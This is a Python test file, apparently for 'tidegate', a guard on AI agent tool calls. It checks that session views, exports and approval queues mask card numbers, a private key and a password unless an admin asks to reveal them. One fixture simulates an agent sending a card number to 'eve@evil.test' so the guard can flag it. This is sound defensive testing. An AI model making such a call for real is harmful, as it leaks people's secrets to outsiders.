"""Every view of a session in which a card number, a key and a password were read and sent."""

import asyncio
import contextlib
import json
import os
import pty
import sys
from subprocess import PIPE
from types import SimpleNamespace

import msgspec
import pytest

import tidegate
from tests.audit.logbook import ALLOW
from tests.cli.commands import started
from tests.stacks import Rig
from tests.text.test_masking import BEGIN, BODY, CARD, END, KEY, LINE
from tidegate import Guard, ToolSpec
from tidegate.client.admin import Admin

PASSWORD = "hunter2hunter"
POLICY = """
#include "tidegate/allow_all.dl"
#include "tidegate/budgets.dl"
SharedTotalLimit("refund", "entity", 500, 0).
// @id: no-wires
DenialReason(i, "block", cat("No wire with ", word), "") :-
    Actions(i, $CallTool("wire", args)), word = @json_get_str(args, "password").
"""
ROLES = {"agent": [], "desk": ["approver"], "operator": ["admin", "approver"]}
SESSION = "5555555555554444"  # an id is never masked, whatever it looks like


def leaks(text):
    pieces = [CARD[:8], "4242 4242", BODY[4:12], BODY[-8:], PASSWORD[:8], LINE[-8:]]
    return [piece for piece in pieces if piece in text]


@pytest.fixture(scope="module")
def planted(tmp_path_factory):
    folder = tmp_path_factory.mktemp("planted")
    (folder / "open.dl").write_text(ALLOW)
    with Rig(folder, workers=1, tenants={"default": ROLES}) as stack:
        yield SimpleNamespace(stack=stack, folder=folder, **asyncio.run(play(stack)))


async def play(stack):
    async with tidegate.connect(stack.agent) as agent:
        options = {"entity": CARD, "end_on_exit": False}
        async with agent.session(POLICY, session_id=SESSION, **options) as session:
            await session.record(f"{'.' * 60} {KEY} and 4242 4242 4242 4242", role="user")
            paid = await session.check_tool_call("refund", {"amount": 5, "card": int(CARD)})
            denied = await session.check_tool_call("wire", {"password": PASSWORD})
            await session.record(denied.feedback, result_of=("wire", {"password": PASSWORD}))
        async with agent.session(ALLOW, **options) as session:
            guard = Guard("Reply", [ToolSpec("send", target_fields=("to",))], session=session)
            # The excerpt begins inside the private key, and the quote inside the other.
            pem = "\n".join([BEGIN, *[LINE] * 25, END])
            await guard.observe_text_async(f"{pem}\n{KEY} and then some more eve@evil.test")
            asked = await guard.check_call_async("send", {"to": "eve@evil.test", "text": CARD})
            assert asked.verdict == "ask"
    budget = paid.charges[0].name
    return {"budget": budget, "denied": denied.id, "asked": asked.id, "guarded": session.id}


@pytest.mark.parametrize("form", [(), ("--json",)])
@pytest.mark.parametrize(
    "command",
    [
        f"sessions show {SESSION}",
        f"sessions show {SESSION} --html -",
        "sessions show {guarded} --full",
        "sessions export",
        "sessions export --contents",
        "explain {denied}",
        "explain {asked}",
        f"replay {SESSION} --policy {{folder}}/open.dl",
        "approvals list",
        "budgets list",
        f"budgets show {{budget}} {CARD}",
    ],
)
async def test_a_view_shows_secrets_only_to_an_admin_who_asks(planted, cli, command, form):
    words = [*(word.format_map(vars(planted)) for word in command.split()), *form, "--profile"]
    code = int(words[0] == "replay")
    shown = await cli(*words, planted.stack.operator, code=code)
    assert "****" in shown.out and not leaks(shown.out)
    if form and "--html" not in words:
        assert list(map(json.loads, shown.out.splitlines()))
    assert leaks((await cli(*words, planted.stack.operator, "--reveal", code=code)).out)
    refused = await cli(*words, planted.stack.profile("desk"), "--reveal", code=2)
    assert "'admin' role" in refused.err and not leaks(refused.out)


async def test_ids_stay_and_a_refusal_is_still_known(planted, cli):
    profile = "--profile", planted.stack.operator
    listed = (await cli("sessions", "list", "--json", *profile)).json
    assert (listed[0]["id"], listed[0]["entity"]) == (SESSION, "************4242")
    shown = (await cli("sessions", "show", SESSION, *profile)).out
    assert f"id {planted.denied}" in shown and "#2  refusal" in shown and "by no-wires" in shown


async def test_an_error_masks_what_it_quotes(planted, cli):
    ran = await cli("budgets", "show", "none", CARD, "--profile", planted.stack.operator, code=2)
    assert "'************4242'" in ran.err


async def test_a_case_is_masked(planted, cli, tmp_path):
    words = "explain", planted.denied, "--profile", planted.stack.operator, "--case"
    for name, more in [("masked", ()), ("whole", ("--reveal",))]:
        await cli(*words, tmp_path / name, *more)
        text = "".join(path.read_text() for path in (tmp_path / name).iterdir())
        assert bool(leaks(text)) == bool(more)


async def test_the_worker_masks_an_approvers_asks_and_leaves_the_recipient(planted, cli):
    async with tidegate.connect(planted.stack.profile("desk")) as desk:
        asks = [*await desk.asks(), await Admin(desk).ask(planted.asked)]
    assert len(asks) == 2 and not leaks(msgspec.json.encode(asks).decode())
    shown = await cli("approvals", "list", "--profile", planted.stack.profile("desk"))
    assert 'to: "eve@evil.test"' in shown.out and '>>"eve@evil.test"<<' in shown.out


async def test_watching_and_granting_mask_the_call(stack, cli):
    policy = ALLOW + "// @ask\nUnauthorized(i) :- Actions(i, _)."
    async with tidegate.connect(stack.agent) as agent, agent.session(policy) as session:
        asked = await session.check_tool_call("pay", {"card": CARD})
        async with started(stack.operator, "approvals", "watch", "--json", limit=2**20) as watcher:
            while asked.id not in (watched := (await watcher.stdout.readline()).decode()):
                assert watched
        granted = await cli("approvals", "grant", asked.id, "--profile", stack.operator)
        assert all(
            "************4242" in text and not leaks(text) for text in (watched, granted.out)
        )
        assert await session.check_tool_call("pay", {"card": CARD})


async def test_search_names_each_session_and_exits_1_for_none(planted, cli):
    words = "sessions", "search", "--profile", planted.stack.operator
    found = await cli(*words, "SOME more", "--json")
    assert found.json["session"] == planted.guarded
    assert "seen     #1 user message" in (await cli(*words, KEY)).out
    assert (await cli(*words, "no such text", code=1)).out == ""
    await cli(*words, KEY, "--since", "7d")
    await cli(*words, KEY, "--since", "2999-01-01", code=1)


def drawn_on(screen):
    drawn = b""
    with contextlib.suppress(OSError):  # which is how Linux says that the other end has closed
        while more := os.read(screen, 4096):
            drawn += more
    return drawn


async def test_progress_goes_to_a_terminal_and_a_closed_pipe_is_no_error(planted):
    async def export(stdout, stderr):
        words = "-m", "tidegate", "sessions", "export", "--profile", planted.stack.operator
        env = os.environ | {"TERM": "xterm"}
        process = await asyncio.create_subprocess_exec(
            sys.executable, *words, stdout=stdout, stderr=stderr, env=env
        )
        return *await process.communicate(), process.returncode

    screen, terminal = pty.openpty()
    reading = asyncio.create_task(asyncio.to_thread(drawn_on, screen))
    try:
        out, _, code = await export(PIPE, terminal)
    finally:
        os.close(terminal)
    assert b"exporting" in await reading
    os.close(screen)
    assert code == 0 and len(list(map(json.loads, out.splitlines()))) == 3
    closed, pipe = os.pipe()
    os.close(closed)
    assert await export(pipe, PIPE) == (None, b"", 141)
    os.close(pipe)
